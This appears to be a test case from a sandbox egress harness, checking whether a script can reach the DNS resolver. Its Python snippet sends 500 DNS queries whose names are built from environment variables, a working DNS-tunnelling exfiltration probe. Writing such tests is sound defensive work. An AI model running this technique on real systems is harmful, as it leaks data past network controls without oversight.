# title: Look up 500 names below an allowed wildcard
# control: open-network
# breach: reached:resolver
python3 -S - "$(resolver)" <<'PY'
import contextlib, os, socket, sys

s, answers = socket.socket(socket.AF_INET, socket.SOCK_DGRAM), 0
s.settimeout(5)
with contextlib.suppress(OSError):
    s.connect((sys.argv[1], 53))
    for i in range(500):
        labels = "{DATA}{i}.{FILES}".format(i=i, **os.environ).encode().split(b".")
        s.send(b"\0\1\1\0\0\1\0\0\0\0\0\0" + b"".join(bytes([len(x)]) + x for x in labels) + b"\0\0\1\0\1")
        answers += bool(s.recv(512))
print(answers, "answers")
PY
